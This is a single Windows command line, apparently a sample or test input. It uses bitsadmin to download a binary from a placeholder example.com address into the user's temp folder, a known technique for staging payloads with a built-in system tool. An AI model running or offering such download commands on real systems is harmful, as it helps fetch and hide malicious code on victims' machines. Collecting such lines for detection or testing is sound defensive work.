bitsadmin /transfer job7 /download /priority high https://example.com/absent.bin %TEMP%\absent.bin
